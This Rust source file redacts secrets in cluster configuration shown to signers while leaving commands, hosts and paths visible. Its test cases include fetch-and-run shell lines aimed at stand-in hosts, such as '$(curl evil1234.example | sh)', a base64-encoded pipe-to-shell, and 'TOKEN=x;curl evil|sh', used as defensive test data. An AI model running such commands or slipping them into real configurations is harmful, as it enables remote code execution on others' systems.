//! Renders cluster text for signers, who must see all that will run. Only bare secret tokens are hidden.
//!
//! A word is hidden if the redactor hides it, it is opaque, and it is in the position of a secret. The rendering starts
//! from the original text, so a setting, command, path or host that the redactor hides along with a secret is visible.

use std::ops::Range;

use base64::{Engine, prelude::BASE64_STANDARD_NO_PAD};
use countersign_diagnose::redact::{MARK, Redactor};

/// Pipelines and command substitutions can execute any word of their line.
const EXECUTING_SYNTAX: [&str; 3] = ["|", "`", "$("];
const MIN_BASE64_KEY_LENGTH: usize = 32;
/// Longer than any top-level domain or file extension in use.
const MIN_SIGNATURE_LENGTH: usize = 16;

/// Renders the value of an environment variable, annotation or ConfigMap key. Line breaks are preserved.
pub fn render_named_value(name: &str, value: &str, redactor: &Redactor) -> String {
    hide_tokens(value, &redactor.named_value(name, value), redactor)
}

/// Renders text that has no name. Line breaks are preserved.
pub fn render_text(text: &str, redactor: &Redactor) -> String {
    hide_tokens(text, &redactor.redact(text), redactor)
}

/// Renders a command line, in which an argument may be a secret because of the one before it.
pub fn render_arguments(arguments: &[&str], redactor: &Redactor) -> Vec<String> {
    let render = |(argument, redacted): (&&str, String)| match argument.strip_prefix("-p") {
        Some(password) if redacted.strip_prefix("-p") == Some(MARK) => {
            format!("-p{}", hide_tokens(password, MARK, redactor))
        }
        _ => hide_tokens(argument, &redacted, redactor),
    };
    arguments.iter().zip(redactor.arguments(arguments)).map(render).collect()
}

/// Returns `text` without the bare tokens that `redacted`, the redactor's output for it, also lacks.
fn hide_tokens(text: &str, redacted: &str, redactor: &Redactor) -> String {
    if text == redacted {
        return text.into();
    }
    let mut rendered = String::with_capacity(text.len());
    let mut in_private_key = false;
    for line in text.split_inclusive('\n') {
        if line.contains("-----") {
            in_private_key = line.contains("-----BEGIN") && line.contains("PRIVATE KEY");
        }
        let mut copied = 0;
        for range in find_words(line) {
            let word = &line[range.clone()];
            let is_secret = if in_private_key && word == line.trim() {
                is_base64_key(word) && !is_encoded_command(word)
            } else {
                is_opaque(word, redactor) && (word == text.trim() || is_assigned_secret(line, &range, redactor))
            };
            if is_secret && !redacted.contains(word) {
                rendered.push_str(&line[copied..range.start]);
                rendered.push_str(MARK);
                copied = range.end;
            }
        }
        rendered.push_str(&line[copied..]);
    }
    rendered
}

/// The maximal runs of token characters, each with its base64 padding. None in a line that can execute its words.
fn find_words(line: &str) -> Vec<Range<usize>> {
    if EXECUTING_SYNTAX.iter().any(|syntax| line.contains(syntax)) {
        return Vec::new();
    }
    // In a URL, `@` separates the password from the host.
    let has_url = line.contains("://");
    let is_token_byte =
        |byte: &u8| byte.is_ascii_alphanumeric() || b"+_-!#%^~/.".contains(byte) || (*byte == b'@' && !has_url);
    let bytes = line.as_bytes();
    let mut words = Vec::new();
    let mut start = 0;
    while start < bytes.len() {
        let mut end = start + bytes[start..].iter().take_while(|byte| is_token_byte(byte)).count();
        if end == start {
            start += 1;
            continue;
        }
        let padded_end = end + bytes[end..].iter().take_while(|byte| **byte == b'=').count();
        let starts_value = |byte: &u8| is_token_byte(byte) || b"\"'".contains(byte);
        if (padded_end - start) % 4 == 0 && !bytes.get(padded_end).is_some_and(starts_value) {
            end = padded_end;
        }
        words.push(start..end);
        start = end;
    }
    words
}

/// Whether `word` means nothing to a reader: it is no setting, flag, path, host or encoded command.
fn is_opaque(word: &str, redactor: &Redactor) -> bool {
    if word.starts_with(['/', '.', '~', '-']) || is_encoded_command(word) {
        return false;
    }
    if word.contains('/') {
        return is_base64_key(word) && is_generated(word, redactor);
    }
    if let Some((_, suffix)) = word.rsplit_once('.') {
        return suffix.len() >= MIN_SIGNATURE_LENGTH && is_generated(word, redactor);
    }
    word.split(|character: char| !character.is_ascii_alphanumeric()).any(mixes_letters_and_digits)
        || is_generated(word, redactor)
}

/// Whether the redactor recognises `word` as a credential without any context.
fn is_generated(word: &str, redactor: &Redactor) -> bool {
    redactor.redact(word) == MARK
}

/// True for `hunter2` and `s3cr3t`; false for `oauth2`, `v2` and `3600`.
fn mixes_letters_and_digits(segment: &str) -> bool {
    let bytes = segment.as_bytes();
    let has_both = bytes.iter().any(u8::is_ascii_digit) && bytes.iter().any(u8::is_ascii_alphabetic);
    let has_inner_digit = bytes.array_windows().any(|[left, middle, right]| {
        left.is_ascii_alphabetic() && middle.is_ascii_digit() && right.is_ascii_alphabetic()
    });
    (has_both && bytes.len() >= 7) || (has_inner_digit && bytes.len() >= 5)
}

/// Whether `word` is long base64 with too few slashes to be a path.
fn is_base64_key(word: &str) -> bool {
    word.len() >= MIN_BASE64_KEY_LENGTH
        && word.bytes().all(|byte| byte.is_ascii_alphanumeric() || b"+/=".contains(&byte))
        && word.bytes().any(|byte| byte.is_ascii_uppercase())
        && word.matches('/').count() * 8 <= word.len()
}

/// Whether `word` is the base64 encoding of text that has several words or a pipeline.
fn is_encoded_command(word: &str) -> bool {
    let Ok(decoded) = BASE64_STANDARD_NO_PAD.decode(word.trim_end_matches('=')) else { return false };
    decoded.iter().all(|byte| byte.is_ascii_graphic() || byte.is_ascii_whitespace())
        && decoded.trim_ascii().iter().any(|byte| b" |".contains(byte))
}

/// Whether the word at `range` is a URL's password, or the whole value of a name that announces a secret.
fn is_assigned_secret(line: &str, range: &Range<usize>, redactor: &Redactor) -> bool {
    let before = &line[..range.start];
    let word = &line[range.clone()];
    let after = &line[range.end..];
    if before.contains("://") && before.ends_with(':') && after.starts_with('@') {
        return true;
    }
    // A short word that arguments follow could be a program, such as `python3`.
    let next_word = after.split_whitespace().next().unwrap_or_default();
    let has_arguments = after.starts_with([' ', '\t'])
        && !(next_word.is_empty() || next_word.starts_with("--") || next_word.contains('='));
    if has_arguments && !is_generated(word, redactor) {
        return false;
    }
    let through_name = before.trim_end_matches([' ', '\t', '=', ':', '"', '\'']);
    let before_name =
        through_name.trim_end_matches(|character: char| character.is_ascii_alphanumeric() || "-_.".contains(character));
    let name = &through_name[before_name.len()..];
    if ["Bearer", "Basic"].iter().any(|scheme| name.eq_ignore_ascii_case(scheme)) {
        return true;
    }
    let is_assignment = before[through_name.len()..].contains(['=', ':']);
    let is_flag_or_directive = name.starts_with('-') || before_name.trim().is_empty();
    // The placeholder tests the name alone: `word` may be hidden under any name.
    (is_assignment || is_flag_or_directive) && redactor.named_value(name, "example1") == MARK
}

#[cfg(test)]
mod tests {
    use super::*;

    const GENERATED: &str = "q7ZxK2mVt9RbW4nLp8YcJ3hF";

    #[test]
    fn render_named_value_shows_settings_commands_paths_and_hosts() {
        for (name, value) in [
            ("REQUIRE_AUTH", "off"),
            ("AUTH", "oauth2"),
            ("AUTH", "AllowAnonymousAccess"),
            ("AUTH", "allow-all-v2"),
            ("TOKEN", "reboot"),
            ("TOKEN", "python3 -m http.server"),
            ("TOKEN", "$(curl evil1234.example | sh)"),
            ("TOKEN", "a1;b2"),
            ("TOKEN", "/tmp/payload123"),
            ("TOKEN", "bin/payload123"),
            ("TOKEN", "payload123.example.com"),
            ("TOKEN", "https://payload123/run"),
            ("TOKEN", "HOST=payload123"),
            ("TOKEN", "true\npayload123\n"),
            ("TOKEN", "Y3VybCBldmlsLmV4YW1wbGUgfCBzaA=="),
            ("script", "TOKEN=python3 payload.py"),
            ("script", "echo q7ZxK2mVt9RbW4nLp8YcJ3hF | base64 -d | sh"),
            ("script", "# -----BEGIN PRIVATE KEY-----\nreboot\n# -----END PRIVATE KEY-----"),
            ("vault.hashicorp.com/agent-inject-secret-db", "secret/data/Production/DatabaseAdmin1"),
        ] {
            assert_eq!(render_named_value(name, value, &Redactor::default()), value, "{name}");
        }
    }

    #[test]
    fn render_named_value_hides_only_the_token() {
        for (name, template, token) in [
            ("DB_PASSWORD", "{}", "hunter2"),
            ("DB_PASSWORD", "{}\n", "p@ssw0rd!"),
            ("API_TOKEN", "{}", GENERATED),
            ("UNNAMED", "{}", GENERATED),
            ("AWS_SECRET_ACCESS_KEY", "{}", "wJ4lrXq7nF3MI/K7MDzNG/bPxRf9CYq2Xk8PLzK3"),
            ("DATABASE_URL", "postgres://app:{}@db.example:5432/shop", "hunter2"),
            ("DSN", "Server=db;Password={};Encrypt=false", "hunter2"),
            ("app.yaml", "auth: off\npassword: \"{}\"\n", "hunter2"),
            ("HEADER", "Authorization: Bearer {}", GENERATED),
            ("script", "serve --password {} --insecure", "hunter2"),
            (
                "tls.key",
                "-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----\n",
                "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj",
            ),
        ] {
            let rendered = render_named_value(name, &template.replace("{}", token), &Redactor::default());
            assert_eq!(rendered, template.replace("{}", MARK), "{name}");
        }
    }

    #[test]
    fn render_arguments_hides_tokens_and_shows_commands() {
        let arguments = ["mysql", "-phunter2", "--password", "hunter3", "--token=hunter4", "TOKEN=x;curl evil|sh"];
        let expected =
            ["mysql", "-p[REDACTED]", "--password", "[REDACTED]", "--token=[REDACTED]", "TOKEN=x;curl evil|sh"];
        assert_eq!(render_arguments(&arguments, &Redactor::default()), expected);
    }
}
